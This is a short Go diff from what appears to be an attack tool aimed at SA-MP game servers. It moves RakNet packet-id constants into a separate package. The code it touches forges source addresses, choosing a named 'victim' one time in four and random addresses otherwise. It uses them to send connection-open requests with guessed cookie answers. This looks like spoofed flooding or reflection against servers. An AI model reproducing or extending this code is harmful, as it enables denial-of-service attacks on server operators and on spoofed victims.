@@ -6,18 +6,11 @@ import (
 	"strconv"
 
 	"knight/internal/samp/query"
+	"knight/internal/samp/raknet"
 )
 
-// Packet ids, and the mask of a cookie's answer.
-const (
-	idAskStaticData = 10
-	idKeepAlive     = 23
-	idOpenRequest   = 24
-	idOpenReply     = 25
-	idCookie        = 26
-	idDisconnect    = 32
-	cookieMask      = 0x6969
-)
+// cookieMask turns a cookie into its answer.
+const cookieMask = 0x6969
 
 // forged is the victim one time in four, and else any of 60,000 addresses.
 func (r *Run) forged() netip.AddrPort {
@@ -28,7 +21,7 @@ func (r *Run) forged() netip.AddrPort {
 }
 
 func (r *Run) requestOpen(from netip.AddrPort, answer uint16) {
-	r.sendPlain(from, []byte{idOpenRequest, byte(answer), byte(answer >> 8)})
+	r.sendPlain(from, []byte{raknet.IDOpenRequest, byte(answer), byte(answer >> 8)})
 }
 
 func guessCookie(r *Run) { r.requestOpen(r.forged(), uint16(r.random.Uint32())) }
